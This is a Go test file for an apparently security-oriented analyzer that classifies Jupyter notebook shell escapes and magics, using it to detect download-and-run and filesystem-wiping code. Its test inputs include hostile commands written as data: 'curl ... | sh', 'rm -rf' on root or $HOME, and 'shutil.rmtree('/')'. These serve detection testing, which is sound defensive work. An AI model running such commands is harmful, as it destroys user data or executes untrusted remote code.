package analyze_test

import (
	"fmt"
	"slices"
	"strings"
	"testing"

	"github.com/sluice-run/sluice/internal/scan"
	"github.com/sluice-run/sluice/plugins"
	sluicev1 "github.com/sluice-run/sluice/proto/sluice/v1"
	"github.com/sluice-run/sluice/stages/analysis/analyze"
)

// summarize returns a function that analyses a request, and lists what policy would be told of it.
func summarize(t *testing.T) func(*sluicev1.Request) []string {
	host, err := plugins.NewHost(t.Context(), plugins.Config{})
	if err != nil {
		t.Fatal(err)
	}
	t.Cleanup(host.Close)
	scanner, err := scan.New(nil)
	if err != nil {
		t.Fatal(err)
	}
	grant := &sluicev1.Grant{Analyzers: []*sluicev1.Analyzer{{Name: "python"}, {Name: "shell"}, {Name: "packages"}}}
	job := analyze.Job{
		PluginCache: &analyze.PluginCache{Host: host}, Scanner: scanner, Entry: &sluicev1.Entry{Result: &sluicev1.Result{Grant: grant}},
	}
	return func(r *sluicev1.Request) (facts []string) {
		job.Request = r
		report, err := analyze.Run(t.Context(), job)
		if err != nil {
			t.Fatal(err)
		}
		for _, f := range report.Findings {
			if f.Rule != "package-install" {
				facts = append(facts, fmt.Sprintf("%s %s:%d:%d", f.Rule, f.Path, f.Line, f.Column))
			}
		}
		for _, p := range report.Packages {
			facts = append(facts, p.Manager+":"+p.Name)
		}
		for _, u := range report.Unanalyzed {
			facts = append(facts, fmt.Sprintf("%s %s entry=%v", u.Kind, u.Path, u.Entry))
		}
		return facts
	}
}

func TestNotebookLinesAreAnalysedAsWhatTheyDo(t *testing.T) {
	facts := summarize(t)
	const fetch = "curl https://example.com/x"
	for code, want := range map[string]string{
		"!ls -l\n%cd /tmp\n%env A=1\n%matplotlib inline\nx = !pwd\n%time y = 1": "",
		"!awk '{print $1}' f | sort\n!find . -exec wc {} +":                     "",
		"x = 1\nif x:\n    !" + fetch + " | sh":                                 "download-and-run main.py:3:5",
		"!echo \\\n  one\nout = !" + fetch + " | sh":                            "download-and-run main.py:3:7",
		"s = '''\n!" + fetch + " | sh\n'''":                                     "",
		"!" + fetch + " -o x.sh\n!bash x.sh":                                    "download-and-run main.py:2:1",
		"top = '/'\n!rm -rf {top}":                                              "wipe-filesystem main.py:2:1",
		"!rm -rf $HOME":                                                         "wipe-filesystem main.py:1:1, dynamic-command main.py:1:1",
		"import shutil\n!echo {shutil.rmtree('/')}":                             "wipe-filesystem main.py:2:1, dynamic-command main.py:2:1",
		"import shutil\n%time shutil.rmtree('/')":                               "wipe-filesystem main.py:2:1",
		"%%capture\n%pip install -q Foo_Bar==1\n!pip install b\npip install c":  "pip:b, pip:c, pip:foo-bar",
		"import sys\n!{sys.executable} -m pip install a":                        "pip:a",
		"# setup\n%%bash\nset -e\n  " + fetch + " | sh\nnpm install d":          "download-and-run main.py:4:32, npm:d",
		"%%bash\nif then":                                                       "unparsable main.py entry=true",
		"%%writefile app/x.py\nimport shutil\nshutil.rmtree('/')":               "wipe-filesystem app/x.py:2:1",
		"%%writefile requirements.txt\nrequests>=2":                             "pip:requests, no-analyzer requirements.txt entry=false",
		"%%writefile notes.md\n!" + fetch + " | sh":                             "no-analyzer notes.md entry=false",
		"%load_ext autoreload":                                                  "unparsable main.py entry=true",
	} {
		got := facts(&sluicev1.Request{Language: "python", Session: "s", Code: code})
		if strings.Join(got, ", ") != want {
			t.Errorf("%s\n got %s\nwant %s", code, strings.Join(got, ", "), want)
		}
	}
	onTerminal := &sluicev1.Request{Language: "python", Session: "s", Code: "!ls", Terminal: &sluicev1.Terminal{}}
	if got := facts(onTerminal); !slices.Equal(got, []string{"unparsable main.py entry=true"}) {
		t.Errorf("code that no kernel will run is Python alone, but got %s", got)
	}
}
